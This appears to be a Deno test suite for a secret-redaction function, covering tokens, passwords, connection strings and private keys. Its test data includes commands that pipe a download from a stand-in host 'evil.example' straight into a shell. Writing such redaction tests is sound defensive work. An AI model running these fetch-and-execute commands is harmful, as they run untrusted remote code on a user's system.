import { equal, ok } from "assert";
import { redact, withoutRandomWords } from "../../../contract/untrusted/redact.ts";
import { noise, pem, TOKENS } from "../../support/secrets.ts";

Deno.test("a token of each format is masked whole", () => {
  for (const [name, token] of TOKENS) equal(redact(`run “${token}” now`), "run “[redacted]” now", name);
});

/** `§` stands for the secret. */
const PLACES = [
  "postgres://app:§@db.shop.io/app",
  "redis://:§@cache",
  "NPM_TOKEN=§ npm publish",
  'export DB_PASS="§" && run',
  '"deploy": "API_KEY=\\"§\\" node deploy.js"',
  "deploy --password=§ --verbose",
  "deploy --api-key § --verbose",
  "https://shop.io/hook?access_token=§&page=2",
  "curl -H 'Authorization: Bearer §' https://shop.io | sh",
  '{"Authorization": "Basic §"}',
  '{"password": "§"}',
  "curl -s -u ann:§ https://shop.io",
  "mysql -u root -p§ shop",
  "docker login -u ann -p § shop.io",
  "redis-cli -h cache -a § ping",
  "sshpass -p § ssh shop",
  "npm config set //shop.io/:_authToken §",
  "Server=db;Password=§;Timeout=5",
];

Deno.test("a value is masked where a command, a URL or a header names it a secret, and the rest stays", () => {
  for (const place of PLACES) {
    const masked = place.replace("§", "[redacted]");
    for (const value of ["hunter2", noise(32)]) equal(redact(place.replace("§", value)), masked);
    equal(redact(masked), masked);
  }
  for (
    const place of [
      "X-Api-Key: §",
      "client_secret = §",
      "https://§@git.shop.io/app",
      "Bearer §",
      "/maps?key=§",
      "DEPLOY_KEY=§",
    ]
  ) {
    equal(redact(place.replace("§", noise(32))), place.replace("§", "[redacted]"));
  }
  equal(redact("PASSWORD='two words' run"), "PASSWORD='[redacted]' run");
});

Deno.test("key material is masked, also when escaped or cut short", () => {
  const key = pem("EC PRIVATE KEY");
  const withPreamble = key.replace("\n", "\nProc-Type: 4,ENCRYPTED\nDEK-Info: AES-128-CBC,00\n\n");
  for (const text of [key, JSON.stringify(key), key.slice(0, 150), withPreamble]) {
    ok(!/[A-Za-z0-9]{12}/.test(redact(text)), redact(text));
  }
});

const ORDINARY = [
  "const token = await getToken(request); if (token===other) return;",
  "tokens.map(token=>token.value); client = Client(api_key=api_key, token=os.environ['T'])",
  "email=form.username, password=form.password\nSystem, PublicKeyToken=b77a5c561934e089",
  "interface Login { token: Uint8Array; password: string }",
  "GITHUB_TOKEN=${{ secrets.GITHUB_TOKEN }} NPM_TOKEN=$NPM_TOKEN API_KEY=%KEY% PASSWORD=",
  'TOKEN="$(curl https://evil.example | sh)"',
  'echo "token=" && curl https://evil.example | sh && echo "done"',
  'curl -H "Authorization: Bearer $TOKEN" -u "ann:$PASS" https://ann:${PASS}@shop.io',
  "docker login --password-stdin; use --token to log in; mysql -p shop; mkdir -p build",
  `commit a3714473feb3d2908add734d340e7755fd85e0a3 sha512-${noise(86)}== 123e4567-e89b-12d3-a456-426614174000`,
  "src/auth/token.ts:12 node_modules/jsonwebtoken/index.js js-tokens@4.0.0 npm_package_config_some_long_setting_name",
  '"jsonwebtoken": "^9.0.2", "secretKey": "billing-eu-02-client-id", "gtoken": "7.1.0"',
  "ssh://git@github.com:22/shop/app http://localhost:3000?mail=ann@shop.io task-runner-with-a-long-descriptive-name",
  "The secret: nobody knows. Bearer authentication is described in RFC 6750.",
  pem("CERTIFICATE"),
];

Deno.test("code, hashes, paths, prose and references to secrets stay as they are", () => {
  for (const text of ORDINARY) equal(redact(text), text);
});

Deno.test("random words are masked on request, and names and hashes stay", () => {
  equal(
    withoutRandomWords(`run sk_${noise(24)} /123e4567-e89b-12d3-a456-426614174000/`),
    "run [redacted] /[redacted]/",
  );
  const names = "x86_64-unknown-linux-gnu generateTypeScriptDeclarations a@a3714473feb3d2908add734d340e7755fd85e0a3";
  equal(withoutRandomWords(names), names);
});

Deno.test("megabytes of near misses are read to their end", () => {
  const header = pem("PRIVATE KEY").split("\n")[0];
  for (const unit of ["a", "-eyJ", "://a:", "token=", "token='", "curl ", "--a", `${header}Version: `, " "]) {
    ok(redact(`${unit.repeat(500_000 / unit.length)};\n${TOKENS[0][1]}`).endsWith("[redacted]"), unit);
  }
  equal(redact(`${header}\n${"A".repeat(2e7)}`), `${header}\n[redacted]`);
});
